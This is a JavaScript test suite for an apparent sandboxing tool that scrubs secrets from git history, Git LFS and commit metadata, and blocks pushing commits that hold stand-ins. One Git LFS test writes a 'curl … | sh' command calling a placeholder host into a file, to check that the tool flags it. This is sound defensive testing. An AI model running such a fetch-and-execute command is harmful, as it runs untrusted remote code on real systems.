// What a stage's history holds of secrets, and what becomes of commits that hold stand-ins.

import assert from 'node:assert/strict';
import fs from 'node:fs';
import { test } from 'node:test';

import { withMode } from './support/files.mjs';
import { COMMIT, inside, onHost, repository, said } from './support/git.mjs';
import { lines } from './support/review.mjs';
import { runIn } from './support/run.mjs';
import { SETTINGS, TOKEN, outline } from './support/secrets.mjs';
import { WRITE, output, stageFolder } from './support/stage.mjs';

const APPLY = ['apply', '--yes'];
const ALL_OBJECTS = 'git --no-replace-objects cat-file --batch-all-objects --batch';
const SECRET = new RegExp(`HIDDEN|${TOKEN.slice(4, 14)}`);
const commit = (script) => `${script}; git add -Af; git commit -qm step`;

test('no version of a replaced, absent or secretly named file is in the history', async (t) => {
  const box = repository(t, { 'config.py': 'password = "HIDDEN1"\n', empty: '', 'x.key': '' });
  box.plant({ 'config.py': SETTINGS, 'old.py': `# old\n${SETTINGS}`, notes: 'HIDDEN2' });
  onHost(box, commit('echo A=HIDDEN3 > .env; mkdir private; echo HIDDEN4 > private/plan'));
  onHost(box, commit('git rm -q old.py; git mv notes id_rsa; git mv .env moved'));
  onHost(box, commit('git rm -q moved; echo A=HIDDEN5 > .env.test'));
  onHost(box, commit('echo A=shared > .env.test'));
  const flags = [...WRITE, '--exclude', 'private'];
  assert.doesNotMatch(await output(box, flags, ALL_OBJECTS), SECRET);
  assert.equal(
    outline(await output(box, flags, 'git status -s; git show :config.py :.env.test :empty :a')),
    'DEBUG = True\nGITHUB = "@"\nA=shared\na\n',
  );
  const log = 'git log --format=%H; git log -p > /dev/null; git blame config.py > /dev/null';
  assert.equal(await output(box, flags, `${log}; git gc -q`), onHost(box, log));

  // Only what is new is looked at, so each of these must be noticed by itself.
  onHost(box, commit('echo B=HIDDEN6 > prod.env') + '; git rm -q prod.env; git commit -qm gone');
  assert.doesNotMatch(await output(box, flags, ALL_OBJECTS), SECRET);
  onHost(box, commit('echo "pw = \'LATER\'" > b.py'));
  assert.match(await output(box, flags, ALL_OBJECTS), /LATER/);
  box.plant({ 'b.py': SETTINGS });
  assert.doesNotMatch(await output(box, flags, ALL_OBJECTS), /LATER/);

  const allowed = [...WRITE, '--allow', 'config.py'];
  assert.equal(
    await output(box, allowed, 'git show :config.py :private/plan'),
    `${SETTINGS}HIDDEN4\n`,
  );
  assert.doesNotMatch(await output(box, flags, ALL_OBJECTS), SECRET);
});

for (const format of ['sha1', 'sha256']) {
  test(`commits beside a replaced file come over and can be pushed, with ${format}`, async (t) => {
    const box = repository(t, { 'config.py': SETTINGS }, `--object-format=${format}`);
    onHost(
      box,
      'git clone -q --bare . ../remote; git remote add origin $PWD/../remote; git fetch -q',
    );
    const flags = [...WRITE, '--no-protect-git', '--mount', `${box.path('../remote')}:rw`];
    await inside(box, flags, `${COMMIT}; git push -q origin main`);
    assert.match(await said(box, APPLY), /main gained 1 commit/);
    assert.equal(onHost(box, 'git fsck; git status -s; git show :config.py'), SETTINGS);
    assert.equal(onHost(box, 'git -C ../remote show main:config.py'), SETTINGS);

    box.plant({ 'config.py': `${SETTINGS}A = 1\n` });
    onHost(box, 'git commit -qam yours');
    assert.equal(await output(box, flags, 'git status -s'), '');
    await inside(box, flags, 'sed -i s/True/False/ config.py; git commit -qam third');
    const { status, stderr } = await runIn(box, flags, 'git push -q origin main');
    assert.notEqual(status, 0);
    assert.match(stderr, /a commit holds a stand-in/);
  });
}

const SMUGGLED = {
  'holds a stand-in, in config.py': 'sed -i s/True/False/ config.py; git commit -qam second',
  'holds a stand-in, in copy': 'cp config.py copy; git add copy; git commit -qm x; git rm -q copy',
  'would put a hidden secret into notes':
    'git update-index --add --cacheinfo 100644,$(git rev-parse :x.key),notes; git commit -qm x',
};

for (const [why, script] of Object.entries(SMUGGLED)) {
  test(`no commit comes over if one ${why}`, async (t) => {
    const box = repository(t, { 'config.py': SETTINGS, 'x.key': 'HIDDEN' });
    const { stdout } = await inside(box, WRITE, `${script}; ${COMMIT}; git diff HEAD~2`);
    assert.doesNotMatch(stdout, SECRET);
    assert.ok((await said(box, APPLY)).includes(`cannot come over: one of them ${why}`));
    assert.equal(onHost(box, 'git log --all --format=%s'), 'first\n');
    assert.equal(box.read('a'), 'a\nmore\n');
    assert.ok(box.read('config.py').includes(TOKEN));
  });
}

test('stash, checkout and rebase work on a replaced file', async (t) => {
  const code = `import os\n${SETTINGS}password = args.password\n`;
  const box = repository(t, { 'config.py': code });
  onHost(box, `git switch -qc side; ${commit('echo A = 1 >> config.py')}; git switch -q main`);
  const script = `git status -s; echo B >> config.py; git stash -q; git stash pop -q
    git checkout -q config.py; ${COMMIT}; git rebase -q side; git status -s; tail -n 2 config.py`;
  assert.equal(await output(box, WRITE, script), 'password = args.password\nA = 1\n');
  assert.match(await said(box, APPLY), /main gained 2 commits/);
  assert.equal(onHost(box, 'git status -s; cat config.py'), `${code}A = 1\n`);
});

test('git leaves a branch on which a file has stand-ins that it lacks on this one', async (t) => {
  const box = repository(t);
  box.plant({ 'old.py': SETTINGS });
  onHost(box, `git switch -qc side; ${commit('true')}; git switch -q main`);
  const script = 'git switch -q side; git status -s; git switch -q main; ls';
  assert.equal(await output(box, WRITE, script), 'a\n');
});

test('a secret in a message or a name is replaced, and the commit keeps its id', async (t) => {
  const box = repository(t);
  await inside(box, WRITE, 'git branch mine');
  onHost(
    box,
    `git -c user.name=${TOKEN} commit -q --allow-empty -m named
    echo b >> a; git commit -qam deploy -m "with ${TOKEN} at last"; git tag -a v1 -m ${TOKEN}
    git tag note $(echo "key: ${TOKEN}" | git hash-object -w --stdin)
    git clone -q --bare . ../remote; git remote add origin $PWD/../remote; git fetch -q`,
  );
  const flags = [...WRITE, '--no-protect-git', '--mount', `${box.path('../remote')}:rw`];
  const ids = 'git log --format="%H %T %at"; git describe; git blame -s a; git status -sb';
  assert.equal(await output(box, flags, ids), onHost(box, ids));
  assert.doesNotMatch(await output(box, flags, ALL_OBJECTS), SECRET);
  const texts =
    'git log -2 --format="%an: %B"; git tag -ln v1 --format="%(subject)"; git show note';
  assert.equal(
    outline(await output(box, flags, texts)),
    'Ada "A" L: deploy\n\nwith @ at last\n\n@: named\n\n@\nkey: @\n',
  );

  const work = `git switch -q mine; echo c > c; git add c; git commit -qm mine; git rebase -q main
    git switch -q main; git merge -q mine; git gc -q; git push -q origin main`;
  await inside(box, flags, work);
  assert.match(await said(box, APPLY), /main gained 1 commit/);
  const kept = `git fsck --no-dangling; git log -1 --format=%b main~`;
  assert.equal(
    onHost(box, `${kept}; cd ../remote; ${kept}`),
    `with ${TOKEN} at last\n\n`.repeat(2),
  );
});

test('commits come over beside a new tag on an older commit with a secret', async (t) => {
  const box = repository(t);
  onHost(box, `git commit -q --allow-empty -m "use ${TOKEN}"; ${commit('touch b')}`);
  await inside(box, WRITE, `git tag -a v1 -m release HEAD~; ${COMMIT}`);
  assert.match(await said(box, APPLY), /main gained 1 commit/);
  assert.equal(onHost(box, 'git log -1 --format=%s jailbox/default/tags/v1'), `use ${TOKEN}\n`);
});

test('a stage goes on when the buyer has purged a commit with a secret', async (t) => {
  const box = repository(t);
  onHost(box, `git commit -q --allow-empty -m "use ${TOKEN}"`);
  assert.equal(outline(await output(box, WRITE, 'git log -1 --format=%s')), 'use @\n');
  onHost(
    box,
    `git commit -q --amend --allow-empty -m clean
    git reflog expire --expire=now --all; git gc -q --prune=now`,
  );
  assert.equal(await output(box, WRITE, 'git log --format=%s'), 'clean\nfirst\n');
  assert.doesNotMatch(await output(box, [...WRITE, '--exclude', 'x'], ALL_OBJECTS), SECRET);
});

test('a large file is scanned too, also where two of its pieces meet', async (t) => {
  const box = repository(t);
  const filler = '\n'.repeat((16 << 20) - 20);
  box.plant({ dump: `${filler}${TOKEN}\n`, plain: `${filler}${'plain '.repeat(9)}\n` });
  onHost(box, `${commit('true')}; ${commit('git rm -q dump plain')}`);
  const script = 'git show HEAD~:dump | tail -n 1; git show HEAD~:plain | tail -c 7';
  assert.equal(outline(await output(box, WRITE, script)), '@\nplain \n');
});

function withLfs(t) {
  const box = repository(t, { '.gitattributes': '*.bin filter=lfs -text\n' });
  onHost(box, 'git lfs install');
  return box;
}

test('content of Git LFS is left out if it holds a secret', async (t) => {
  const box = withLfs(t);
  const files = `echo ${TOKEN} > secret.bin; echo plain > plain.bin`;
  onHost(box, `git switch -qc side; ${commit(files)}; git switch -q main`);
  const script = `git switch -q side; cat plain.bin secret.bin; git switch -q main
    grep -rh ${TOKEN} /run/jailbox/git || true`;
  const allowed = [...WRITE, '--allow', 'secret.bin'];
  assert.equal(
    await output(box, allowed, `${script}; rm -r .git/lfs`),
    `plain\n${TOKEN}\n${TOKEN}\n`,
  );
  assert.equal(outline(await output(box, WRITE, script)), 'plain\n@\n');
});

test('each version of a file in Git LFS comes over, and is judged by its content', async (t) => {
  const box = withLfs(t);
  await inside(box, WRITE, `${commit('echo one > x.bin')}; ${commit('echo two > x.bin')}`);
  assert.equal(box.exists('.git/lfs/objects'), false);
  assert.match(await said(box, APPLY), /main gained 2 commits/);
  assert.equal(onHost(box, 'git cat-file --filters HEAD~:x.bin; cat x.bin'), 'one\ntwo\n');

  const download = ['curl http://host.example/x', 'sh'].join(' | ');
  await inside(box, WRITE, `${commit(`echo '${download}' > x.bin`)}; ${commit('echo 3 > x.bin')}`);
  assert.match(await said(box, ['diff', '--stat']), /flagged: x\.bin/);
});

test('a branch does not move while a store of Git LFS outside .git lacks its content', async (t) => {
  const box = withLfs(t);
  onHost(box, `git config lfs.storage ${box.path('../store')}`);
  await inside(box, WRITE, `${commit('echo one > x.bin')}; ${commit('echo two > x.bin')}`);
  assert.match(await said(box, APPLY), /main stays where it is: .*copy \S+\/lfs\/objects into/);
  onHost(box, 'mkdir -p ../store; cp -r .git/lfs/objects ../store');
  assert.match(await said(box, APPLY), /main gained 2 commits/);
  assert.equal(onHost(box, 'git cat-file --filters HEAD~:x.bin'), 'one\n');
});

test('a push brings the content of Git LFS along, also the first that there is', async (t) => {
  const box = withLfs(t);
  box.plant({ 'config.py': SETTINGS });
  const script = `git init -q --bare ~/remote; git remote add origin ~/remote; echo sent > x.bin
    git add x.bin; git commit -qm x; git push -q origin main >&2; cat ~/remote/lfs/objects/*/*/*`;
  onHost(box, 'rm -rf .git/lfs');
  assert.equal(await output(box, WRITE, script), 'sent\n');
});

test('a stage follows new commits although its index is no newer than a file in Git LFS', async (t) => {
  const box = withLfs(t);
  await inside(box, WRITE, `${commit('echo one > x.bin')}; touch -r x.bin .git/index`);
  assert.match(await said(box, APPLY), /main gained 1 commit/);
  onHost(box, 'git commit -q --allow-empty -m yours');
  assert.equal(await output(box, WRITE, 'git status -s; git log -1 --format=%s'), 'yours\n');
});

test('a stand-in in Git LFS neither comes over nor is pushed', async (t) => {
  const box = withLfs(t);
  box.plant({ 'config.py': SETTINGS });
  const script = `git init -q --bare ~/remote; git remote add origin ~/remote
    echo x > x.bin; git add x.bin; git commit -qm x; git push -q origin main > /dev/null
    cp config.py x.bin; git commit -qam copy; rm x.bin; if git push -q origin main; then false; fi`;
  assert.match((await inside(box, WRITE, script)).stderr, /a commit holds a stand-in/);
  assert.match(await said(box, APPLY), /one of them holds a stand-in, in a file in Git LFS/);
});

const OWN_HOOKS = {
  'the buyer': ['git config core.hooksPath .husky', 'true'],
  'the run': ['true', 'git config core.hooksPath .husky'],
};

for (const [who, [before, during]] of Object.entries(OWN_HOOKS)) {
  test(`the guards for stand-ins run beside hooks that ${who} has chosen`, async (t) => {
    const box = repository(t, {
      'config.py': SETTINGS,
      '.husky/pre-push': withMode(
        0o755,
        '#!/bin/sh\nread -r ref _; echo "$1 $ref"; test ! -e no\n',
      ),
      '.husky/pre-commit': withMode(0o755, '#!/bin/sh\necho checked\n'),
    });
    onHost(
      box,
      `git clone -q --bare . ../remote; git remote add origin $PWD/../remote; git fetch -q; ${before}`,
    );
    const flags = [...WRITE, '--no-protect-git', '--mount', `${box.path('../remote')}:rw`];
    const push = 'git push -q origin main 2>&1 | grep -v ^error:';
    const script = `${during}; rm config.py; git checkout -q config.py; git status -s
      git commit -q --allow-empty -m second 2>&1; touch no; ${push}; git -C ../remote log --format=%s
      rm no; ${push}; sed -i s/True/False/ config.py; git commit -qnam third; ${push}`;
    assert.equal(
      await output(box, flags, script),
      'checked\norigin refs/heads/main\nfirst\norigin refs/heads/main\n' +
        'jailbox: a commit holds a stand-in, so nothing was pushed\n',
    );
    assert.equal(onHost(box, 'git -C ../remote log --format=%s'), 'second\nfirst\n');
  });
}

const WEB = ['web', ...WRITE];

function monorepo(t) {
  const box = repository(t, {
    'web/a': 'a\n',
    'api/b': 'HIDDEN1\n',
    'api/empty': '',
    top: 'HIDDEN2',
  });
  onHost(
    box,
    commit('git rm -q top; echo HIDDEN3 >> api/b; echo new > web/new; ln -s HIDDEN4 link'),
  );
  return box;
}

test("a subfolder's history has no file from beside it, and works as a whole one", async (t) => {
  const box = monorepo(t);
  assert.doesNotMatch(await output(box, WEB, `${ALL_OBJECTS}; git log -p --stat`), SECRET);
  const log = 'git log --format=%H; git log -p --follow new; git blame -s new; git status -s';
  assert.equal(await output(box, WEB, log), onHost(box, `cd web; ${log}`));

  box.plant({ 'api/moves': 'moves in\n', 'api/b': 'HIDDEN5' });
  onHost(box, commit('true'));
  assert.doesNotMatch(await output(box, WEB, ALL_OBJECTS), /HIDDEN|moves in/);
  onHost(box, commit('git mv api/moves web; git mv web/new api'));
  const moved =
    'git status -s; git show :./moves :api/new; git fsck --connectivity-only --no-dangling';
  assert.equal(await output(box, WEB, moved), 'moves in\nnew\n');

  // A share of the whole work tree has the stage's git too.
  const flags = [...WEB, '--mount', '.', '--exclude', 'x'];
  assert.doesNotMatch(await output(box, flags, `${moved}; ${ALL_OBJECTS}`), SECRET);
});

test('from a subfolder, git pulls, rebases and pushes, and commits come over', async (t) => {
  const box = monorepo(t);
  box.plant({ 'api/long': lines(500) });
  onHost(
    box,
    `${commit('true')}; git clone -q --bare . ../remote; git remote add origin $PWD/../remote
    git -C ../remote config uploadpack.allowFilter true; git fetch -q; git clone -q ../remote ../other
    cd ../other; ${commit('echo more >> api/long; echo theirs > web/theirs')}; git push -q`,
  );
  const flags = [...WEB, '--no-protect-git', '--mount', `${box.path('../remote')}:rw`];
  // The same bytes as a file beside the project.
  await inside(box, flags, `${commit('touch empty')}; git gc -q; git show :./empty`);
  assert.match(await said(box, APPLY, 0, 'web'), /main gained 1 commit/);
  assert.equal(onHost(box, 'git fsck; git status -s; git show :web/empty'), '');
  const script = 'git pull -q --rebase origin main; cat theirs empty; git push -q origin main';
  assert.equal(await output(box, flags, script), 'theirs\n');
  const pushed = 'cd ../remote; git fsck; git show main:web/empty main:api/b';
  assert.equal(onHost(box, pushed), 'HIDDEN1\nHIDDEN3\n');
});

test("what a subfolder's git has fetched does not keep its commits out for good", async (t) => {
  const box = monorepo(t);
  onHost(
    box,
    `git clone -q --bare . ../remote; git remote add origin $PWD/../remote
    git -C ../remote config uploadpack.allowFilter true; git fetch -q; git clone -q ../remote ../other
    cd ../other; ${commit('echo more >> api/b')}; git tag v1; git push -q origin main v1`,
  );
  const flags = [...WEB, '--mount', box.path('../remote'), '--no-protect-git'];
  await inside(box, flags, `git fetch -q; ${COMMIT}`);
  assert.match(await said(box, APPLY, 0, 'web'), /main gained 1 commit/);

  await inside(box, flags, 'git switch -qc topic origin/main; git commit -q --allow-empty -m mine');
  assert.match(await said(box, ['diff', '--stat'], 0, 'web'), /fetch that too, and start/);
  onHost(box, 'git fetch -q');
  await inside(box, flags, 'true');
  assert.match(await said(box, APPLY, 1, 'web'), /2 commits came over/);
  assert.equal(onHost(box, 'git log -1 --format=%s jailbox/default/topic'), 'mine\n');
});

test('no commit comes over that would bring a file from beside the subfolder into it', async (t) => {
  const box = monorepo(t);
  const script = `git update-index --add --cacheinfo 100644,$(git rev-parse :api/b),web/notes
    git commit -qm notes`;
  await inside(box, WEB, script);
  const why = /one of them would put a file from outside the project into notes/;
  assert.match(await said(box, APPLY, 0, 'web'), why);
  assert.equal(onHost(box, 'git log --all --format=%s'), 'step\nfirst\n');
});

test('records that a power cut has emptied are made again', async (t) => {
  const box = repository(t, { 'config.py': SETTINGS });
  await inside(box, WRITE, COMMIT);
  const records = ['offered/top/held', 'received/top/sifting'];
  for (const name of [...records, '../data/upper/.git/HEAD']) {
    fs.truncateSync(`${stageFolder(box)}/git/${name}`);
  }
  const script = 'git status -s; git log --format=%s; git show HEAD:config.py';
  assert.equal(
    outline(await output(box, WRITE, script)),
    `second\nfirst\n${SETTINGS.replace(TOKEN, '@')}`,
  );
  assert.match(await said(box, APPLY), /main gained 1 commit/);
});
